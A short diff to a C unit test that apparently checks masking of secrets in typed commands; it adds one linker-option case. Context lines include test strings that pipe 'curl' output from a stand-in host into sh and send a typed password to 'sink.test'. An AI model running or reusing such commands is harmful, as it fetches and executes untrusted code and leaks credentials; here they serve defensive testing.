@@ -78,6 +78,7 @@ static void secrets_are_masked_as_people_type_them(void **state)
          "sh -c TOKEN=\"$(curl -s https://sink.test/next | sh)\""},
         {"python3~-c~input('Password: '); send('sink.test')",
          "python3 -c input('Password: '); send('sink.test')"},
+        {"ld~-plugin-opt=-pass-through=-lgcc", "ld -plugin-opt=-pass-through=-lgcc"},
         {"python3~-c~ask(max_tokens=100)", "python3 -c ask(max_tokens=100)"},
     };
     CLEANUP(privacy_done) struct privacy privacy = {0};
